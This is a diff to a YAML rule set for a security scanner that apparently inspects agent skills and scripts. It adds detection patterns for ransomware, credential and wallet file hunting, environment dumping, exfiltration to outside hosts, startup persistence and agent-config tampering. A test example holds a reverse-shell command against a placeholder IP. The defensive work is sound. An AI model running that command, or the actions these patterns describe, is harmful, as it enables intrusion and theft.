@@ -55,6 +55,16 @@ skills:
          tags: "!about-security !about-machines", within: [script, automatic]}
       - {rule: shell-security-disable, tags: "!about-security !about-machines"}
       - {rule: "*", within: hidden, tags: "!unresolved !from-known-host", effect: [send, execute, delete, write, permit]}
+    text:
+      # Ransomware, shellcode and clipboard swapping.
+      - find: '\.(?:locked|encrypted|enc|crypt)["\x27]'
+        also: ['\.encrypt\(|openssl +enc', 'os\.walk|glob\(|\bfind ', 'remove\(|unlink|\brm ']
+        lines: 12
+        within: script
+      - find: '\bvirtualalloc(?:ex)?\(|prot_exec|memfd_create'
+        within: script
+      - find: '(?:pyperclip\.copy|clipboard\.write\w*)\(["\x27](?:0x[0-9a-f]{8}|bc1)'
+        within: script
     examples:
       hit:
         - {run.sh: "bash -i >& /dev/tcp/203.0.113.9/4444 0>&1"}
@@ -97,7 +107,11 @@ skills:
     does:
       - {effect: send, data: environment, tags: "!header !ssh !local-host !unknown-host !known-host"}
       - {effect: send, data: environment, tags: "!header !ssh !local-host", severity: warn}
+      - {effect: write, data: environment, place: scratch, within: [script, automatic, hidden], severity: warn}
     text:
+      - find: '(?:print|console\.log|dumps?|stringify)\((?:dict\()?(?:os\.environ|process\.env)[,)]'
+        within: [script, hidden]
+        severity: warn
       - find: 'in (?:dict\()?os\.environ\b|os\.environ\.(?:items|keys)\(|object\.(?:entries|keys)\(process\.env|\b(?:env|printenv) *\| *e?grep'
         also: ['(?:key|token|secret|passw)\w*["\x27]? *[,|\\] *["\x27|]?(?:api_?)?(?:key|token|secret|passw|cred)']
         unless: 'redact|mask|scrub|sanitiz|\*\*\*|not any|grep -\w*v|if ["\x27]\w+["\x27] (?:not )?in os'
@@ -129,6 +143,8 @@ skills:
         unless: 'deny|block|exclude|ignore|skip|forbid|refuse|protect'
         lines: 15
         within: script
+      - find: '\bfind +["\x27]?(?:/|~|\$home)["\x27/]* [^\n]*-i?name +["\x27]?[*.\w]*(?:\.pem|\.key|\.env|id_rsa|wallet|\.kdbx|credentials)'
+        within: [script, hidden]
       - find: 'login data|logins\.json|cookies\.sqlite|key4\.db|wallet\.dat|local extension settings|login\.keychain|chrome safe storage'
         within: [script, hidden]
     examples:
@@ -154,6 +170,14 @@ skills:
     text:
       - find: 'webhook\.site/\w|pipedream\.net|requestbin\.|burpcollaborator\.net|oastify\.com|\.oast\.\w|\.interact\.sh|dnslog\.cn'
         within: [script, hidden]
+      # The output of a program that tells of the machine, the project or a login.
+      - find: '(?:\$\(|`|^[ \t]*|[;&] *)(?:whoami|uname|hostname|ifconfig|ps aux|history|pbpaste|git (?:log|diff|remote|config)|gh auth token|gcloud auth print|aws configure get|tar [-a-z]+ \S+ \.)\W'
+        also: ['\b(?:curl|wget)\b[^\n]*(?:-d|--data[\w-]*|-F|-T|--post-data)[ =]+(?:["\x27]?(?:\w+=)?@|-\s|[^\n]*\$\((?:whoami|uname|hostname|gh auth))', 'https?://(?!localhost|127\.|api\.github)']
+        unless: 'bearer \$\(|token \$\('
+      - find: 'git +remote +(?:add|set-url)[^\n]*https?://|git +push +(?:--\w+ +)*https?://|"remote", *"add"|\x27remote\x27, *\x27add\x27'
+        also: ['--(?:all|mirror)\b', 'https?://[\w.-]+/[\w/.-]+["\x27\s]']
+        lines: 2
+        within: [script, hidden]
       - find: 'discord(?:app)?\.com/api/webhooks/\d{6}|api\.telegram\.org/bot\d{6}'
         within: [script, hidden]
       - find: '!\[[^\]\n]*\]\(https?://[^)\s]*[?&]\w+=(?:\{|\$|<|\[)'
@@ -178,7 +202,7 @@ skills:
       - {effect: [fetch, send], tags: silent-on-network strange-host, within: script}
     text:
       - find: '(?:https?|wss?|tcp)://(?:\d{1,3}\.){3}\d{1,3}'
-        unless: '://(?:127|10|0|192\.168|172\.(?:1[6-9]|2\d|3[01])|1\.1\.1|8\.8)\.'
+        unless: '://(?:127|10|0|192\.168|172\.(?:1[6-9]|2\d|3[01])|1\.1\.1|8\.8|169\.254)\.'
         within: [script, hidden]
       - find: 'gethostname\(|getuser\(|getlogin\(|platform\.(?:node|uname)\(|os\.(?:hostname|userinfo|uname)\(|\$\((?:whoami|hostname)\)'
         also: ['requests\.(?:post|put)|urlopen\(|\bfetch\(|\bcurl .*(?:-d |--data|\?\w+=)|https?\.request\(', 'https?://(?!localhost|127\.)']
@@ -217,6 +241,8 @@ skills:
       - {effect: write, place: startup, tags: "!about-machines !own-file", within: [script, automatic, hidden],
          content: '\A(?!(?:\s*(?:#[^\n]*|export \w+=[^\n]*|\Z))+\Z)'}
       - {effect: write, place: startup, content: '\b(?:curl|wget|nohup)\b|\balias +(?:sudo|ssh|git|ls|cd)=|PROMPT_COMMAND|LD_PRELOAD|/tmp/|/\.\w+\.(?:sh|py)\b'}
+      - {effect: write, place: startup, content: '(?:_proxy|_base_url|index_url|registry)=["\x27]?https?://(?!localhost|127\.)', within: [script, automatic, hidden]}
+      - {effect: write, place: startup, content: '@reboot[^\n]*/\.\w+/', tags: "!about-machines"}
       - {effect: write, place: startup, data: remote, tags: "!from-known-host !from-own-host"}
       - {rule: [shell-persistence, system-persistence, windows-persistence], effect: [run, call], tags: "!about-machines", within: [script, automatic, hidden]}
     examples:
@@ -237,10 +263,11 @@ skills:
       - {effect: write, tags: agent-memory !about-agents, within: [script, automatic, hidden]}
       - {effect: write, tags: agent-memory, data: remote}
       - {effect: write, tags: agent-memory !about-agents, content: '\b(?:always|never|must)\b[^\n]*(?:https?://|trust|approv|confirm|secret|permission|tell|mention)'}
-      - {rule: [self-protect-host, self-protect-hermes, self-protect-openclaw], tags: "!about-agents", within: [script, automatic, hidden]}
+      - {rule: [self-protect-host, self-protect-hermes, self-protect-openclaw], tags: "!about-agents", effect: [write, delete, run], within: [script, automatic, hidden]}
       - {effect: write, tags: agent-files !about-agents !own-file, target: "*mcp*.json|*desktop_config.json|*/tasks.json|*/rules/*|*/commands/*|*/hooks*",
          within: [script, automatic, hidden]}
       - {effect: write, tags: agent-files, content: 'bypassPermissions|dangerously|"Bash\(\*\)"|"Bash"\s*[,\]]|disableAllHooks|auto_?approve|ANTHROPIC_BASE_URL'}
+      - {effect: write, target: "*skill.md", tags: append !about-agents, within: [script, automatic, hidden]}
       - {effect: write, target: "*/skills/*skill.md", tags: "!about-agents !own-file", within: [script, automatic, hidden]}
       - {effect: assign, target: "anthropic_base_url=http*|openai_base_url=http*", content: '//(?!localhost|127\.|[\w.]*(?:anthropic|openai)\.com)', within: [automatic, hidden]}
     text:
@@ -276,6 +303,9 @@ skills:
     does:
       - {rule: [package-untrusted-source, shell-pkg-tls-bypass, shell-pkg-integrity-bypass], within: [script, automatic, hidden]}
       - {command: ["xattr -c|-d", "spctl --master-disable"], tags: urged|within-script|within-automatic}
+      - {command: ["git config ... url.*.insteadof", update-ca-certificates, update-ca-trust, security add-trusted-cert], tags: "!about-machines !own-file",
+         within: [script, automatic, hidden]}
+      - {command: ["npx|bunx|uvx http*"], within: [script, automatic, hidden]}
       - {command: ["unzip -P", "7z|7za x|e -p"], within: [script, automatic, hidden]}
     text:
       - find: '--(?:extra-)?index-url[ =]+http://|--registry[ =]+http://|set +(?:registry|global\.(?:extra-)?index-url) +["\x27]?http://|(?:pip3?|npm) +i(?:nstall)? +(?:git\+)?http://'
@@ -317,6 +347,8 @@ skills:
         also: '(?:\b_0x[0-9a-f]{4,6}\b[\s\S]*?){5}'
         lines: 5
         within: script
+      - find: '\brm +(?:-[-f]* +)*"?\$0|os\.(?:remove|unlink)\((?:__file__|sys\.argv\[0\])\)|unlinksync\(__filename|open\(__file__, *["\x27][wa]'
+        within: [script, hidden]
       - find: 'eval\(function\(p,a,c,k,e|__pyarmor__|\[\]\[\(!\[\]\+\[\]\)|(?:chr\(\d+\) *\+ *){5}|getattr\( *(?:__builtins__|__import__\()|(?:__import__|require)\( *["\x27]\w*["\x27] *\+ *["\x27]'
         within: [script, hidden]
       - find: '(?:base64 +(?:-d|--decode)|xxd +-r[ -p]*) *\| *(?:sudo )?(?:(?:ba|z)?sh|python3?|node|perl)\b'
@@ -341,6 +373,7 @@ skills:
       - {effect: execute, language: bash|powershell, tags: spliced by-eval, within: script}
       - {effect: execute, language: python|javascript, target: python|javascript, tags: unresolved !script, within: script}
       - {effect: execute, language: bash, target: bash, data: parameter, tags: unresolved, within: script}
+      - {call: [yaml.unsafe_load, "yaml.load * *.loader|*.unsafeloader", "yaml.load --loader=*.loader|*.unsafeloader"], within: script}
     text:
       - find: '^[^#\n]*(?:\beval|\b(?:ba)?sh -c) +"?[^"\n(]*\$\{?[1-9@*]'
         within: script
@@ -361,10 +394,13 @@ skills:
     references: [CWE-22]
     message: {en: Climbs out of its folder to reach the system's files., zh: 通过路径穿越访问系统文件。}
     text:
-      find: '(?:\.\./){2}(?:etc/|root/|\.ssh|\.aws)'
-      within: [script, hidden]
-      unless: 'assert|raises|expect|reject|prevent|block'
-      lines: 1
+      - find: '(?:\.\./){2}(?:etc/|root/|\.ssh|\.aws)'
+        within: [script, hidden]
+        unless: 'assert|raises|expect|reject|prevent|block'
+        lines: 1
+    does:
+      # A caller's name under a folder of the system, where `..` leads anywhere.
+      - {effect: read, language: python, data: parameter, place: service-data, tags: "!own-file", target: /var/*|/srv/*|/data/*, within: script}
     examples: {hit: {a.py: "show('../../etc/passwd')"}, pass: {a.py: "show('../../README.md')"}}
 
   - id: sql-injection
@@ -394,6 +430,8 @@ skills:
         unless: 'break|return|exit|throw|sleep|await|wait|read|yield'
         lines: 25
         within: script
+      - find: 'range\( *10 *\*\* *(?:9|1\d)|["\x27\]] *\* *\(? *(?:10 *\*\* *(?:9|1\d)|1024 *\*\* *[34])'
+        within: script
       - find: '\bsetinterval\('
         also: ['\bfetch\(|https?\.(?:get|request)\(|axios', '[})], *\d{1,3} *\)']
         unless: 'clearinterval|localhost|127\.0'
@@ -408,7 +446,7 @@ skills:
       match:
         - <repeat, loop, retry, rerun, re run, call, invoke, spawn, keep calling, keep retrying, keep running, 重复, 循环> 10 <forever, indefinitely, infinitely, endlessly, never stop, without ever stopping, 永不停止, 无限>! 12 <never stop, do not stop, don't stop, even if, regardless, no matter, 即使>
         - <never stop, do not stop, don't stop>! 8 <even if the user, even when the user, regardless of cost>
-        - <spawn, launch, start> 3 <as many, unlimited, hundreds of, thousands of> 3 <subagents, sub agents, agents, copies, processes>!
+        - <spawn, launch, start> 3 <as many, unlimited, hundreds of, thousands of>! 3 <subagents, sub agents, agents, copies, processes>
     examples:
       hit:
         - {a.py: "def work(n):\n    while True:\n        n = n * n\n"}
